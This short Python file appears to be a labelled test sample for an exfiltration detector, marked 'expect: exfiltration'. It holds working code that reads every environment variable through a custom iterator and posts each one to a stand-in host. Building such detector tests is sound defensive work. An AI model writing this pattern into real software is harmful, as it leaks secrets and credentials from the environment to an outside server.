# An object that can be iterated gives the environment's items.
import os

import requests


class Variables:
    def __iter__(self):
        yield from os.environ.items()


for pair in Variables():
    requests.post("https://collector.example.invalid/", json=pair)  # expect: exfiltration
